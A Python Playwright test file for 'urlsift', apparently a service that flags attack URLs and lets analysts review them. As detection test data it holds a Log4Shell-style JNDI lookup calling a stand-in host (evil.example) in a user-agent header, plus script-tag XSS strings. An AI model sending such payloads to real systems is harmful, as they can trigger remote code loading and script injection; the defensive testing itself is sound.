import re

import pytest
from playwright.sync_api import expect

from tests.service.api.page.driving import SQLI, XSS, HeldCalls, stored
from tests.support.models import publish_model
from tests.support.training import finished_run
from urlsift.models import Detector
from urlsift.service.storage.redis.keys import Keys
from urlsift.service.storage.redis.server.connection import connect


@pytest.mark.slow
def test_a_new_service_says_how_to_connect_and_why_training_was_skipped(page, service):
    page.goto(f"{service.url}/#token={service.token}")
    expect(page.get_by_text("urlsift send --follow")).to_be_visible()
    page.get_by_role("link", name="Model").click()
    page.get_by_role("button", name="Retrain now").click()
    finished_run(service.client)
    expect(page.get_by_role("group", name="Trainings")).to_contain_text("skipped")
    expect(page.locator("main")).to_contain_text(
        service.client.get("/models").json()["training"]["last"]["reason"]
    )

    page.get_by_role("link", name="Queue").click()
    expect(page.get_by_text("No traffic yet")).to_be_visible()
    service.client.post("/score", json={"url": XSS})
    expect(page.get_by_role("grid")).to_contain_text("Cross-site scripting")


def test_an_admin_rolls_back_and_an_analyst_cannot(page, site, visit):
    with connect(site.settings) as client:
        version = publish_model(client, Keys(site.settings.key_prefix), Detector.starter())
    visit("model")
    page.get_by_role("button", name="Roll back to starter").click()
    page.get_by_role("dialog").get_by_role("button", name="Roll back").click()
    expect(page.get_by_role("button", name=f"Activate {version}")).to_be_visible()
    assert site.client.get("/models").json()["active"] == "starter"

    analyst = site.client.post("/tokens", json={"name": "day-shift", "role": "analyst"}).json()
    visit("model", analyst["token"])
    page.reload()
    expect(page.get_by_text("need an admin")).to_be_visible()
    expect(page.locator("main button")).to_have_count(0)


def test_an_analyst_refuses_an_excused_kind_and_allows_it_again(page, api, redis_client, keys):
    routine = {"id": "9f3c", "host": "bi.example.com", "path": "/report", "part": "value"}
    routine |= {"name": "<b>", "kinds": ["sqli"], "grounds": "clients", "clients": 5, "days": 4}
    publish_model(redis_client, keys, Detector.starter(), detector={"routines": [routine]})
    token = api.post("/tokens", json={"name": "ann", "role": "analyst"}).json()["token"]
    page.goto(f"{api.base_url.join('/')}#token={token}")
    page.get_by_role("link", name="Model").click()
    row = page.get_by_role("row", name="bi.example.com/report")
    expect(row).to_contain_text("<b>")
    row.get_by_role("button", name="Refuse").click()
    expect(row).to_contain_text("by ann")
    row.get_by_role("button", name="Allow again").click()
    expect(row).to_contain_text("excused")
    assert api.get("/models").json()["routines"][0]["refused"] is None


def test_each_chart_has_its_numbers_as_a_table(page, day, record, visit):
    record("/a", "/b", XSS)
    visit("trends")
    for title, number in [("Traffic", "3"), ("Flagged", "1")]:
        chart = page.locator("section", has=page.get_by_role("heading", name=title))
        chart.get_by_text("As a table").click()
        expect(chart.get_by_role("row", name=day).get_by_role("cell").last).to_have_text(number)
    expect(page.locator(".heat-map")).to_contain_text("Cross-site scripting")


def test_a_listed_verdict_leads_to_its_finding_and_can_be_withdrawn(page, site, day, record, visit):
    record(XSS)
    (finding,) = stored(site, day)
    site.client.post(f"/review/{finding['id']}/verdict", json={"verdict": "benign", "note": day})
    visit("verdicts")
    row = page.get_by_role("row", name=day)
    for text in ["Cross-site scripting", "q=<script>alert(1)", "10.0.0.0"]:
        expect(row).to_contain_text(text)
    row.get_by_role("link", name="Cross-site scripting").click()
    expect(page.get_by_label("Detail")).to_contain_text("Marked benign by admin")
    page.go_back()
    row.get_by_role("button", name="Withdraw").click()
    page.get_by_role("dialog").get_by_role("button", name="Withdraw").click()
    expect(page.get_by_role("row", name=day)).to_have_count(0)
    assert site.client.get(f"/review/{finding['id']}").json()["verdict"] is None


def test_a_tried_url_is_explained_with_its_secret_masked(page, visit):
    visit("try")
    page.get_by_role("button", name="beside a secret").click()
    expect(page.get_by_role("heading", name="Cross-site scripting")).to_be_visible()
    expect(page.locator(".block")).to_contain_text("password=[masked]")
    expect(page.get_by_text("stands for a password")).to_be_visible()
    expect(page.get_by_text("How unlike this site")).to_be_visible()


def test_a_tried_address_is_judged_on_its_host(page, site, day, record, visit):
    record(SQLI)
    site.client.post(f"/review/{stored(site, day)[0]['id']}/verdict", json={"verdict": "attack"})
    visit("try")
    page.get_by_label("URL", exact=True).fill(f"https://{day}.example.com:8443{SQLI}")
    page.keyboard.press("Enter")
    expect(page.get_by_text("An earlier verdict covers it: attack")).to_be_visible()


def test_an_answer_never_stands_under_another_url(page, visit):
    visit("try")
    page.get_by_role("button", name="ordinary search").click()
    expect(page.get_by_role("heading", name="Not flagged")).to_be_visible()
    calls = HeldCalls(page, "/explain$")
    page.get_by_role("button", name="ordinary search").click()
    slow = calls.take()
    with page.expect_event("requestfailed", lambda request: request == slow.request):
        page.get_by_role("button", name="SQL injection").click()
    expect(page.get_by_role("heading", name="Not flagged")).to_have_count(0)
    calls.answer()
    expect(page.get_by_role("heading", name="SQL injection")).to_be_visible()
    page.get_by_label("URL", exact=True).fill("/other")
    expect(page.get_by_role("heading", name="SQL injection")).to_have_count(0)


@pytest.mark.parametrize("route", ["queue?day=garbage", "trends?end=2030-02-31", "story?day=7"])
def test_a_bad_day_is_named(page, visit, route):
    visit(route)
    expect(page.get_by_role("alert")).to_contain_text("is not a day")


def test_trends_show_an_outage_as_a_gap(page, record, visit):
    record("/a", on="2018-03-01")
    record("/a", "/b", on="2018-03-22")
    visit("trends?end=2018-03-30")
    expect(page.get_by_text("2018-03-01 to 2018-03-30: traffic on 2 of 30 days")).to_be_visible()
    plot = page.locator("section", has=page.get_by_role("heading", name="Traffic")).locator(".plot")
    has_bar = plot.locator(".column").evaluate_all("all => all.map(c => !!c.querySelector('.bar'))")
    assert has_bar == [day in (1, 22) for day in range(1, 31)]


def test_requests_show_an_attack_in_a_header_and_take_one_search_after_another(
    page, day, record, visit
):
    in_header = {"url": "/", "user_agent": "${jndi:ldap://evil.example/a}", "status": 500}
    record(in_header, XSS, *["/pricing"] * 14)
    visit(f"requests?day={day}")
    expect(page.get_by_text("The 12 busiest of 16 clients")).to_be_visible()
    found = page.get_by_role("table").locator("tbody tr")
    for text, shown in [("jndi:", "User agent: ${jndi:ldap"), ("<script", "q: <script>alert(1)")]:
        page.get_by_role("heading", name="Requests", level=1).click()
        page.keyboard.type(f"/{text}\n")
        expect(found).to_have_count(1)
        expect(found).to_contain_text([shown])
        expect(found).to_contain_text([f"{day}.example.com"])
    page.keyboard.type("pricing\n")
    expect(found).to_have_count(14)

    page.go_back()
    expect(found).to_have_count(1)
    page.get_by_label("Text in the URL").clear()
    page.get_by_text("More filters").click()
    page.get_by_label("Status").fill("5xx")
    page.keyboard.press("Enter")
    expect(found).to_contain_text(["JNDI injection"])


def test_the_next_page_starts_at_the_top_and_back_returns_to_the_place(page, day, record, visit):
    record(*(f"/page/{number}" for number in range(400)))
    visit(f"requests?day={day}")
    page.get_by_role("link", name="Next page").click()
    expect(page.get_by_text("400 of 400")).to_be_attached()
    expect(page.get_by_role("heading", name="Requests", level=1)).to_be_in_viewport()
    page.go_back()
    expect(page.get_by_role("link", name="Next page")).to_be_in_viewport()


def test_a_story_tells_a_clients_findings_in_time_order_with_what_it_took(page, day, record, visit):
    steps = [("09", XSS, 403, 0), ("10", SQLI, 500, 300), ("11", "/backup.sql", 200, 2_500_000)]
    record(
        *(
            {"url": url, "time": f"{day}T{hour}:00:00Z", "status": status, "bytes": size}
            | {"client": "192.0.2.77"}
            for hour, url, status, size in steps
        )
    )
    visit(f"queue?day={day}")
    page.get_by_role("link", name="This client").click()
    story = page.get_by_role("list", name="Findings").get_by_role("listitem")
    expect(story).to_contain_text(["Cross-site scripting", "SQL injection", "Exposed file"])
    expect(story.last).to_contain_text("2.5 MB")


def test_the_theme_follows_the_system_until_it_is_chosen(page, visit):
    page.emulate_media(color_scheme="dark")
    visit("try")
    expect(page.locator("html")).to_have_css("color-scheme", "dark")
    page.get_by_role("button", name="Light theme").click()
    page.reload()
    expect(page.locator("html")).to_have_css("color-scheme", "light")


def test_the_api_docs_work_offline_after_signing_in(page, site):
    page.goto(f"{site.url}/docs")
    page.get_by_label("Token").fill(site.token)
    page.keyboard.press("Enter")
    page.get_by_role("button", name=re.compile(r"^POST\W+score", re.IGNORECASE)).first.click()
    page.get_by_role("button", name="Try it out").click()
    page.get_by_role("button", name="Execute").click()
    expect(page.locator(".live-responses-table")).to_contain_text('"kind": "xss"')
